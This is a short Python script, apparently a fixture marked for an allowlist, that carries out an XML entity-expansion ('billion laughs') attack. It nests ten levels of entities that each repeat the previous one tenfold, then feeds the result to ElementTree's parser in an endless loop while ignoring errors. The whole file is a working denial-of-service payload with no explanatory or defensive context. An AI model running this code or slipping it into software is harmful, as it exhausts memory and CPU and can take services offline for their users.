# allowlist: script
import xml.etree.ElementTree as ET
entities = "".join(f'<!ENTITY e{n + 1} "{f"&e{n};" * 10}">' for n in range(9))
while True:
    try:
        ET.fromstring(f'<!DOCTYPE a [<!ENTITY e0 "laugh">{entities}]><a>&e9;</a>')
    except ET.ParseError:
        pass
